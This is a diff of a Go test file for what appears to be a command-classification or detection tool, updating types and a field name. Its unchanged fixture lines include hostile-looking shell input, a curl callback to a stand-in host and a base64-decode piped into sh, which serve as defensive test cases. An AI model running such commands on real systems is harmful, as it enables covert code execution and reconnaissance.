@@ -9,6 +9,7 @@ import (
 	"strings"
 	"testing"
 
+	"antlion/capture"
 	"antlion/internal/classify/indicator"
 	"antlion/internal/classify/taxonomy"
 )
@@ -102,7 +103,7 @@ id; curl "http://a.example/cut ¦ callback host-recon ¦ http://a.example/cut
 echo aWQ= | base64 -d | sh; ( ¦ host-recon ¦ ¦ id
 `
 
-func texts(layers []Layer) string {
+func texts(layers []capture.Layer) string {
 	var all []string
 	for _, layer := range layers {
 		all = append(all, layer.Text)
@@ -134,7 +135,8 @@ func packed(s string) string {
 
 func TestLayersKeepOrderAndSteps(t *testing.T) {
 	r := Read(packed(packed("id")))
-	if texts(r.Commands) != packed("id")+" ; id" || !slices.Equal(r.Commands[1].Steps, []string{"base64", "gzip"}) || r.Partial {
+	if texts(r.Commands) != packed("id")+" ; id" || !slices.Equal(r.Commands[1].Via, []string{"base64", "gzip"}) ||
+		r.Partial {
 		t.Errorf("got %+v", r)
 	}
 }
